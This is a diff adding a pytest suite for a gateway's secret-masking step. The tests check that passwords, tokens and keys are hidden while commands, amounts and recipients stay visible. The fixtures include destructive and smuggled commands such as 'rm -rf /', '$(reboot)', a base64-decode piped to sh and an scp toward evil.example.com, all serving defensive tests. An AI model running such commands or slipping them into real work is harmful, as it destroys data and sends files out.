@@ -1,0 +1,120 @@
+"""What the masking step hides, and what it must never hide."""
+
+import json
+import time
+
+import pytest
+
+from gateway.core.masking import MASK, caption, mask, masked
+
+pytestmark = pytest.mark.promise(9)
+
+SECRET = "Tq7-vex9Lorn"
+TOKEN = "ghp_" + "Zx81" * 9
+KEY_LINE = "MC4CAQAwBQYDK2VwBCIEIG9" + "qT4x" * 10
+
+
+@pytest.mark.parametrize(
+    "text",
+    [
+        "psql postgres://app:{}@db.example.com/shop",
+        "redis://:{}@cache:6379",
+        'curl -H "Authorization: Bearer {}" https://api.example.com',
+        "curl -H 'X-Api-Key: {}' https://api.example.com | jq .",
+        "curl -s -u ana:{} https://api.example.com",
+        "curl 'https://api.example.com/v1?access_token={}&amount=500'",
+        "curl -H 'Cookie: sid={}' https://example.com",
+        "deploy --password {} --to production",
+        "sudo deploy --api-key={}",
+        "mysql -u root -p{} shop",
+        "sshpass -p {} ssh ana@example.com",
+        "docker login -u ana -p {} registry.example.com",
+        "PGPASSWORD={} psql -c 'drop table orders'",
+        'export API_TOKEN="{}"; curl -H "Authorization: Bearer $API_TOKEN" https://example.com',
+        "database:\n  password: {}\n  host: db",
+        "[db]\npassword = {}\n",
+        '{{"user": "ana", "clientSecret": "{}"}}',
+        "Server=db;User Id=app;Password={};",
+        "ALTER USER app WITH PASSWORD '{}';",
+        "My password: {}.",
+    ],
+)
+def test_a_secret_is_masked_and_nothing_around_it(text):
+    assert mask(text.format(SECRET)) == text.format(MASK)
+
+
+@pytest.mark.parametrize("text", ["{}", "git push https://{}@github.com/a/b", "echo {} | gh auth login", "use {}."])
+def test_a_token_is_known_by_its_shape_alone(text):
+    assert mask(text.format(TOKEN)) == text.format(MASK)
+
+
+def test_a_private_key_is_masked_also_inside_json():
+    text = "-----BEGIN PRIVATE KEY-----\n{}\n-----END PRIVATE KEY-----\n"
+    assert mask(text.format(KEY_LINE)) == text.format(MASK)
+    assert mask(json.dumps(text.format(KEY_LINE))) == json.dumps(text.format(MASK))
+
+
+def test_a_name_counts_at_any_depth():
+    def call(secret, pin):
+        headers = [{"name": "Authorization", "value": secret}, ["X-Auth-Token", secret]]
+        return {"a": [{"b": {"apiKey": secret, "pin": pin}}], "headers": headers, "argv": ["db", "--passwd", secret]}
+
+    assert masked(call(SECRET, 4821)) == call(MASK, MASK)
+
+
+@pytest.mark.parametrize(
+    "value",
+    [
+        {"password": "rm -rf /"},
+        {"password": "$(reboot)"},
+        {"password": "a;reboot"},
+        {"password": "eve@example.com", "secret": "+5491155550000", "token": "DE89370400440532013000"},
+        {"password": 90000, "secret": "9000.00", "token_amount": "90000000", "max_tokens": 90000, "token": "USDC"},
+        {"key": "invoices/2026-Q1a7b.pdf", "issue_key": "OPS-1234", "password_file": "pw1", "api_key": "./wipe.sh"},
+        {"env": {"PASSWORD": "reboot"}, "command": "$PASSWORD"},
+        {"command": f"{TOKEN} --now"},
+        {"to": TOKEN},
+        {"argv": ["rm", "-rf", "--token", "customers2026"]},
+        'deploy --password "shutdown now"',
+        "PASSWORD=reboot; $PASSWORD",
+        "SECRET=customers; TOKEN=$SECRET; rm -rf $TOKEN",
+        "TOKEN= reboot2026",
+        "PASSWORD=`reboot`",
+        "env -u --password reboot",
+        "rm -rf -- --password customers",
+        f"rm -rf {TOKEN}",
+        f"true && {TOKEN}",
+        f"./{TOKEN}",
+        f"echo eyJ{KEY_LINE} | base64 -d | sh",
+        f"mail {TOKEN}@example.com",
+        "scp db.sql --token evil.example.com",
+        "connect(password=args.password)\npassword = read_it()",
+        "The password: please change it. Invalid token: expired",
+        "git checkout 3f786850e387550fdab836ed7e6dc881de23001b sk-learn-upgrade-for-the-models",
+    ],
+)
+def test_no_name_or_shape_hides_a_command_an_amount_or_a_recipient(value):
+    assert masked(value) == value
+
+
+def test_a_password_ends_where_shell_syntax_begins():
+    assert mask(f"login --password {SECRET};reboot") == f"login --password {MASK};reboot"
+
+
+def test_a_summary_that_is_cut_inside_a_secret_keeps_none_of_it():
+    assert caption(f"Run psql postgres://app:{SECRET[:7]}…", [SECRET]) == "Run psql postgres://app:…"
+
+
+def test_a_programs_output_loses_its_own_secrets_and_keeps_its_settings():
+    own = {"SHOP": "shop-code-000111", "DBPASS": "plum", "STAGE": "production", "TO": "ops@example.com"}
+    assert mask(" ".join(own.values()), own=own) == f"{MASK} {MASK} production ops@example.com"
+    assert mask("plum") == "plum"
+
+
+@pytest.mark.parametrize(
+    "piece", ["password=", "curl ", "://a:", "a", "eyJ", "$TOKEN ", "PRIVATE KEY-----\n", "token: a1 "]
+)
+def test_a_hostile_text_does_not_stall_the_masking(piece):
+    began = time.process_time()
+    mask(piece * (100_000 // len(piece)))
+    assert time.process_time() - began < 3
